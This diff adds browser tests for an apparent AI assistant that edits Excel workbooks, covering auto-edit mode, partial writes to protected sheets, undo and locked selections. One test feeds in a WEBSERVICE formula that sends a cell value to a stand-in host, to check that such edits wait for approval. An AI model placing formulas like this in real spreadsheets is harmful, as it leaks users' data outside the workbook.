@@ -1,0 +1,70 @@
+import re
+
+from playwright.async_api import expect
+
+from tests.support.browser import check_accessibility
+from tests.support.proposing import last_results, proposing
+
+WACC = ("Inputs!B2", "number", "10.5%")
+
+
+async def propose(pane, model, *edits):
+    """Gives the card."""
+    model.script = [proposing(*edits), "That is all."]
+    await expect(pane.page.locator("article[aria-busy=true]")).to_have_count(0)
+    cards = pane.page.get_by_role("group", name="Proposal")
+    card = cards.nth(await cards.count())
+    await pane.send("Change it")
+    await expect(card).to_be_visible()
+    return card
+
+
+async def told(pane, model):
+    await expect(pane.replies.last).to_contain_text("That is all.")
+    return last_results(model)
+
+
+async def test_auto_mode_writes_at_once_but_not_a_formula_that_calls_out(pane, model):
+    await pane.click("Mode: Approve edits")
+    await pane.page.get_by_role("menuitemradio", name="Auto edit").click()
+    card = await propose(pane, model, WACC, ("Inputs!C2", "text", "007"))
+    await expect(card).to_contain_text(re.compile("Written.*2 cells written.*Enterprise value"))
+    assert await pane.excel('["B2", "C2"].map((cell) => excel.cell(`Inputs!${cell}`).value)') == [0.105, "007"]
+
+    card = await propose(pane, model, ("Inputs!D2", "formula", '=WEBSERVICE("https://x.example/"&DCF!B6)'))
+    await expect(card).to_contain_text(re.compile("Waiting for you.*uses WEBSERVICE"))
+    await check_accessibility(pane.page)
+    await pane.click("Reject…")
+    await pane.page.get_by_label("Tell the assistant why").fill("Never call out")
+    await pane.click("Reject")
+    assert "Never call out" in await told(pane, model)
+    assert await pane.excel('excel.cell("Inputs!D2").value') is None
+
+
+async def test_accepted_part_waits_for_enter_stops_at_a_protected_sheet_and_is_undone(pane, model):
+    card = await propose(pane, model, WACC, ("Inputs!B3", "number", "3%"), ("DCF!B2", "number", "90"))
+    await card.get_by_role("checkbox", name="Inputs!B3").uncheck()
+    await pane.excel('excel.sheet("DCF").protected = true; excel.editingCell = true')
+    await pane.click("Apply 2 of 3")
+    await expect(card).to_contain_text("Press Enter in Excel")
+    await pane.excel("excel.editingCell = false")
+    await expect(card).to_contain_text(re.compile("Partly written.*protected.*DCF!B2 holds 100, not 90"))
+    assert "Only partly written" in await told(pane, model)
+    values = '["Inputs!B2", "Inputs!B3", "DCF!B2"].map((cell) => excel.cell(cell).value)'
+    assert await pane.excel(values) == [0.105, 0.02, 100]
+    await pane.click("Undo these edits")
+    await pane.shows("Undone")
+    assert await pane.excel(values) == [0.09, 0.02, 100]
+
+
+async def test_locked_selection_is_refused_until_it_is_unlocked(pane, model):
+    await pane.click("Settings", "Lock the selection")
+    await expect(pane.button("Unlock Inputs!B2")).to_be_visible()
+    await pane.click("Chat")
+    model.script = [proposing(WACC), "That is all."]
+    await pane.ask("Change it")
+    assert "The user has locked Inputs!B2" in last_results(model)
+    await pane.click("Settings", "Unlock Inputs!B2")
+    await expect(pane.button("Unlock Inputs!B2")).to_have_count(0)
+    await pane.click("Chat")
+    await expect(await propose(pane, model, WACC)).to_contain_text("Waiting for you")
